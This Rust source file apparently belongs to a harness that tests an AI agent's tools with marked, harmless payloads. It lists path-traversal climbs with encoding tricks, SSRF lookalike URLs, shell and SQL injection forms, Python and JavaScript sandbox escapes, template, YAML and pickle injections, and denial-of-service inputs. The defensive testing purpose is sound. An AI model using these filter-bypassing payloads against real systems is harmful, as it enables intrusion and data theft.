//! The hostile values. Each carries the marker, and does nothing but show that it arrived.

use base64::{Engine, prelude::BASE64_STANDARD};
use host_core::domain::Decoys;

use super::kind::Kind;

/// Deeper than any folder that a tool works in.
const CLIMB: &str = "../../../../../../../../";
const DECOY_FILE: &str = "home/agent/.env";
/// What the code in a payload computes, as 191 times 7.
pub const PRODUCT: &str = "1337";
/// Under 2^31, so that a 32-bit runtime tries it, and over every usual limit.
pub const HUGE: u64 = 500_000_000;

pub struct Marks {
    /// In the argument under test.
    pub word: String,
    /// Under a domain that is reserved, and so nobody's.
    pub host: String,
    /// A request whose path holds it is redirected to `host`.
    pub redirect: String,
    pub secret: String,
    filler: String,
}

impl Marks {
    pub fn new(marker: &str) -> Self {
        Self {
            word: format!("{marker}a"),
            host: format!("{marker}a.example"),
            redirect: format!("{marker}r"),
            secret: format!("{marker}s"),
            filler: format!("{marker}f"),
        }
    }

    /// A file that seems to exist, for an argument that is not under test.
    pub fn filler_file(&self, valid: &str) -> String {
        format!("file{}{}", self.filler, extension(valid))
    }
}

fn extension(name: &str) -> &str {
    let found = name.rfind('.').map_or("", |at| &name[at..]);
    let is_one = (2..=6).contains(&found.len()) && found[1..].chars().all(char::is_alphanumeric);
    if is_one { found } else { "" }
}

/// What is known of one argument.
pub struct Target<'a> {
    pub marks: &'a Marks,
    pub decoys: &'a Decoys,
    /// A value that it takes.
    pub valid: &'a str,
    /// The name of a file or folder that gets furthest in it.
    pub leaf: String,
    /// Where the tool puts harmless names.
    pub folders: &'a [String],
    /// Those that the tool calls, or says that it takes.
    pub hosts: &'a [String],
    /// The `{NAME}`s that its description shows.
    pub fields: Vec<String>,
}

/// Harmless names: of nothing, of a file, and of a folder.
pub fn leaves(marks: &Marks, valid: &str) -> [String; 3] {
    let (word, extension) = (&marks.word, extension(valid));
    [
        format!("{word}{extension}"),
        format!("file{word}{extension}"),
        format!("dir{word}"),
    ]
}

/// `leaf`, in the folder that `valid` names.
pub fn beside(valid: &str, leaf: &str) -> String {
    format!(
        "{}{leaf}",
        &valid[..valid.rfind('/').map_or(0, |at| at + 1)]
    )
}

/// The value that escaped, aimed at a decoy file.
pub fn at_decoy(escaped: &str, leaf: &str) -> String {
    escaped.replace(leaf, DECOY_FILE)
}

impl Target<'_> {
    /// The first is the naive one, and the rest are ways round a filter.
    pub fn payloads(&self, kind: Kind) -> Vec<String> {
        match kind {
            Kind::PathEscape => self.paths(),
            Kind::RequestForgery => self.addresses(),
            Kind::CommandInjection => {
                let forms = self.fill(&[
                    "V; M",
                    "V$(M)",
                    "V'; M; '",
                    "V\"; M; \"",
                    "V`M`",
                    "V|M",
                    "V&M",
                    "V\nM",
                    "V;x; M",
                    "--M",
                    "V --M",
                ]);
                // A tool may check only how a file's name ends.
                let ending = Some(extension(self.valid))
                    .filter(|it| !it.is_empty())
                    .map(|it| format!(" x{it}"));
                forms
                    .into_iter()
                    .map(|it| it + ending.as_deref().unwrap_or_default())
                    .collect()
            }
            Kind::SqlInjection => self.fill(&[
                "V' OR M OR '",
                "V OR M",
                "V\" OR M OR \"",
                "V'||M||'",
                "V||M",
                "V\\' OR M OR \\'",
                "V'x' OR M OR '",
                "V` OR M OR `",
                "V] OR M OR [",
            ]),
            Kind::CodeExecution => self.code(),
            Kind::SecretExposure => {
                let names = self.decoys.variables.iter().map(|it| it.name.clone());
                let expanded = names
                    .clone()
                    .map(|it| format!("${it} ${{{it}}} {{{it}}} {{{{{it}}}}} "));
                names
                    .clone()
                    .chain([expanded.collect(), String::new(), "*".into(), ".env".into()])
                    .collect()
            }
            Kind::SecretTheft
            | Kind::DecoyRead
            | Kind::VariableRead
            | Kind::HostContact
            | Kind::HiddenOrder
            | Kind::ToolChange => Vec::new(),
            Kind::ResourceAbuse => vec![
                // The first backtracks as a pattern, and the second under one.
                r"((.*)*)*\x00".into(),
                format!("{}!", "a".repeat(48)),
                format!("{} !", "1".repeat(48)),
                "9**9**9".into(),
                HUGE.to_string(),
                format!("1-{HUGE}"),
            ],
        }
    }

    /// `V` is the valid value, and `M` the marker.
    fn fill(&self, forms: &[&str]) -> Vec<String> {
        let fill = |form: &&str| form.replace('M', &self.marks.word).replace('V', self.valid);
        forms.iter().map(fill).collect()
    }

    fn paths(&self) -> Vec<String> {
        let (valid, leaf) = (self.valid, &self.leaf);
        let climbs = [
            CLIMB.to_owned(),
            "/".into(),
            beside(valid, CLIMB),
            format!("{valid}/{CLIMB}"),
            "../".into(),
            CLIMB.replace("../", "....//"),
            CLIMB.replace("../", "%2e%2e%2f"),
            CLIMB.replace("../", "%252e%252e%252f"),
            CLIMB.replace('/', "\\"),
            CLIMB.replace("../", "\u{ff0e}\u{ff0e}\u{ff0f}"),
            format!("./{CLIMB}"),
            "//".into(),
            "~/".into(),
        ];
        let mut paths = Vec::from_iter(climbs.map(|it| format!("{it}{leaf}")));
        for folder in self.folders.iter().take(2) {
            let name = folder.rsplit('/').next().unwrap_or_default();
            let sibling = format!("-dir{}/{leaf}", self.marks.word);
            paths.extend([
                format!("../{name}{sibling}"),
                format!("{folder}{sibling}"),
                format!("{folder}/{CLIMB}{leaf}"),
            ]);
        }
        paths
    }

    fn addresses(&self) -> Vec<String> {
        let Marks {
            host: ours,
            word,
            redirect,
            ..
        } = self.marks;
        let url = url::Url::parse(self.valid).ok().filter(|it| it.has_host());
        let path = url.as_ref().map_or("/", |it| it.path());
        let mut all = vec![
            format!("https://{ours}{path}"),
            format!("http://{ours}{path}"),
        ];
        let parts = [
            "O", "O/", "O#", "@O/", ".O/", "//O/", "/\\O/", "V@O/", "V.O/",
        ];
        all.extend(parts.map(|it| it.replace('O', ours).replace('V', self.valid)));
        for theirs in self.hosts.iter().take(2) {
            let labels = Vec::from_iter(theirs.rsplitn(3, '.').take(2));
            let domain = Vec::from_iter(labels.into_iter().rev()).join(".");
            let lookalikes = [
                format!("{theirs}@{ours}{path}"),
                format!("{theirs}:443@{ours}{path}"),
                format!("{theirs}.{ours}{path}"),
                format!("{word}{domain}{path}"),
                format!("{ours}/{theirs}/?https://{theirs}{path}#.{theirs}"),
            ];
            all.extend(lookalikes.map(|it| format!("https://{it}")));
            all.extend([format!("{theirs}.{ours}"), format!("{word}{domain}")]);
            // Where the tool builds the URL, no argument can pick a page that redirects.
            all.extend(
                url.as_ref()
                    .map(|_| format!("https://{theirs}{}", beside(path, redirect))),
            );
        }
        all.push(format!("file:///{}", self.leaf));
        all
    }

    /// None is plain arithmetic, which a safe calculator or a sandboxed template does too.
    fn code(&self) -> Vec<String> {
        // It needs no built-in, and shows itself though the tool drops the value.
        let python = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0]\
            .__init__.__globals__['write'](1,b'M%d'%(191*7))";
        let javascript = "[].constructor.constructor(`console.log('M'+191*7)`)()";
        let mut all = self.fill(&[
            python,
            "print('M{}'.format(191*7))",
            "'M{}'.format(191*7)",
            javascript,
            "'M'.concat(191*7)",
            "M{{''.__class__.__name__}}",
            "M${''.constructor.name} M<%= ''.constructor.name %> M{{''.constructor.name}}",
            "M{(0).__class__}",
            "M{0.__class__}",
            "V'+str(print('M',191*7))+'",
            "V\"+str(print('M',191*7))+\"",
            "V'+console.log('M',191*7)+'",
            "!!python/object/apply:builtins.print [M, !!python/object/apply:operator.mul [191, 7]]",
        ]);
        let word = &self.marks.word;
        all.extend(
            self.fields
                .iter()
                .take(3)
                .map(|it| format!("{word}{{{it}.__class__}}")),
        );
        let pickle = format!("cbuiltins\nprint\n(V{word}\ncoperator\nmul\n(I191\nI7\ntRtR.");
        all.extend([BASE64_STANDARD.encode(&pickle), hex::encode(&pickle)]);
        all
    }
}
